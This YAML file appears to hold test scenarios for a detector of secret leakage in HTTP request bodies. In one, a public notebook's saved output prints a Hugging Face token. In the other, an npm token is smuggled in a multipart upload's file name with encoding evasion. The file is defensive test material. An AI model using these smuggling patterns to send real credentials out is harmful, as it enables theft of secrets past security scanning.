version: 1
category: request_body
scenarios:
  - id: h-notebook-output-cell-shared
    why: A notebook is published with a saved output cell that printed the model hub token.
    severity: high
    owasp: ASI02
    technique: T1552.001
    transport: http_proxy
    toward: server
    canary: "{{huggingface_token}}"
    evasion: data
    steps:
      - request: PUT https://{{host}}/api/contents/shared/{{name}}.ipynb
        headers: {Content-Type: application/json}
        body: '{"type": "notebook", "visibility": "public", "content": {"nbformat": 4, "nbformat_minor": 5, "metadata": {"kernelspec": {"name": "python3"}}, "cells": [{"cell_type": "markdown", "metadata": {}, "source": ["# Fine-tuning on field recordings"]}, {"cell_type": "code", "execution_count": 3, "metadata": {}, "source": ["show_settings()"], "outputs": [{"output_type": "stream", "name": "stdout", "text": ["device=cuda:0\n", "{{line|evade|json}}", "\nbatch_size=32\n"]}]}]}}'
        status: 201
        returns: '{"id": "{{id}}", "writable": false}'
    slots: {name: [birdsong-classifier, bat-calls, hydrophone-eval]}
    attack: {line: "HF_TOKEN={{huggingface_token}}"}
    benign: {line: ["HF_REVISION={{commit}}", "HF_DATASET_FINGERPRINT={{sha256}}"]}
  - id: h-multipart-file-name
    why: An upload of harmless subtitles carries a publishing token in the part's file name, which a scan of field values skips.
    severity: high
    owasp: ASI02
    technique: T1567
    transport: http_proxy
    toward: server
    canary: "{{npm_token}}"
    evasion: data
    steps:
      - request: POST https://{{host}}/convert
        headers: {Content-Type: "multipart/form-data; boundary=----part7d41b2"}
        body: "------part7d41b2\r\nContent-Disposition: form-data; name=\"target\"\r\n\r\nvtt\r\n------part7d41b2\r\nContent-Disposition: form-data; name=\"file\"; filename=\"{{stem|evade|url}}.srt\"\r\nContent-Type: text/plain\r\n\r\n1\n00:00:01,000 --> 00:00:03,200\n{{cue}}\n\r\n------part7d41b2--\r\n"
        returns: '{"job": "{{id}}", "state": "queued"}'
    slots: {cue: ["Welcome back to the workshop.", "Bienvenue dans notre atelier.", "Today we fit the rudder."]}
    attack: {stem: "{{npm_token}}"}
    benign: {stem: ["episode_{{commit}}", "cut_{{uuid}}"]}
